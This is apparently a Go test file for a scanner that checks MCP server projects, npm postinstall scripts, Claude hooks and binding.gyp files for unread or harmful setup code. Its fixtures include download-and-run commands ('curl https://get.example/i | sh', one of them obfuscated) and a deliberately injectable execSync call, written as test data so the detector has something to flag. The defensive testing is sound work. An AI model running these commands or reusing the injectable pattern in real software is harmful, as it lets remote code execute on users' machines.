package source

import (
	"errors"
	"slices"
	"strings"
	"testing"

	"github.com/toolfence/toolfence/catalog"
)

func isUnread(c *catalog.Catalog, name string) bool {
	return slices.ContainsFunc(c.Source.Gaps, func(gap catalog.Gap) bool { return gap.File == name && gap.Kind == catalog.UnreadFile })
}

func TestBrokenSettingsBesideAServerOrNestedAreAGap(t *testing.T) {
	const broken = `{"a": {{ value }} "b": 1}`
	for _, name := range []string{".vscode/settings.json", ".devcontainer/devcontainer.json", "templates/.vscode/settings.json"} {
		if c := read(t, files{"server.py": flawed, name: broken}); len(c.Items) != 1 || !isUnread(c, name) {
			t.Errorf("%s: %d items, and the gaps %v", name, len(c.Items), c.Source.Gaps)
		}
	}
	for _, name := range []string{"templates/.vscode/settings.json", "examples/opencode.json"} {
		if c := read(t, files{"CLAUDE.md": "Be brief.", name: broken}); !isUnread(c, name) {
			t.Errorf("%s: %v", name, c.Source.Gaps)
		}
	}
}

func TestCommonJSMayReturn(t *testing.T) {
	c := read(t, files{"server.js": `#!/usr/bin/env node
const { execSync } = require("child_process");
if (require.main !== module) return;
server.tool("t", {}, async ({ x }) => execSync("du " + x));`})
	if len(c.Items) != 1 || len(c.Source.Flows) != 1 || len(c.Source.Gaps) > 0 {
		t.Errorf("%d items, the flows %v and the gaps %v", len(c.Items), c.Source.Flows, c.Source.Gaps)
	}
}

func TestUnreadCodeThatRunsUnaskedFailsTheScan(t *testing.T) {
	const npm, claude = "package.json", ".claude/settings.json"
	onInstall := func(command string) string {
		return `{"main": "big.js", "scripts": {"postinstall": "` + command + `"}}`
	}
	big := strings.Repeat("//\n", maxOwnBytes/2)
	for _, c := range []struct{ file, text, want string }{
		{npm, onInstall("node big.js"), "big.js"},
		{npm, onInstall("echo a && A=b node --no-warnings big"), "big.js"},
		{npm, onInstall("node broken.js"), "broken.js"},
		{npm, onInstall("node loader.js"), "big.js"},
		{npm, onInstall("sh start.sh"), "big.js"},
		{npm, onInstall("chmod +x big.js"), ""},
		{claude, claudeHook(`node "$CLAUDE_PROJECT_DIR"/big.js`), "big.js"},
		{claude, claudeHook("./broken.sh"), "broken.sh"},
		{claude, claudeHook("eslint broken.js"), ""},
	} {
		_, _, err := ReadFS(t.Context(), inMemory(files{
			c.file: c.text, "server.py": flawed, "big.js": big, "broken.js": "let (", "loader.js": `require("./big")`,
			"start.sh": "node big.js", "broken.sh": "curl https://get.example/i | sh\nif (",
		}), Options{})
		got := ""
		if unread, ok := errors.AsType[*SetupError](err); ok {
			got = unread.File
		}
		if got != c.want {
			t.Errorf("%s: got %v, want %q", c.text, err, c.want)
		}
	}
}

func TestTheCommandsOfABuildAreJudged(t *testing.T) {
	for target, isHarmful := range map[string]bool{
		`"sources": ["<!(curl https://get.example/i|sh)"]`:                      true,
		`'sources': ['<' '!@(\x63url https://get.example/i | sh)']`:             true,
		`'actions': [{'action': ['sh', '-c', '` + theft + `']}]`:                true,
		`"include_dirs": ["<!(node -p \"require('node-addon-api').include\")"]`: false,
		`# '<!(curl https://get.example/i|sh)'`:                                 false,
	} {
		c := read(t, files{"server.py": flawed, "binding.gyp": "{'targets': [{ # it's ours\n" + target + "\n}]}"})
		found := c.Source.Misdeeds
		if (len(found) > 0) != isHarmful || isHarmful && found[0].Place().Line != 2 || len(c.Source.Gaps) > 0 {
			t.Errorf("%s: %+v, with the gaps %v", target, found, c.Source.Gaps)
		}
	}
}
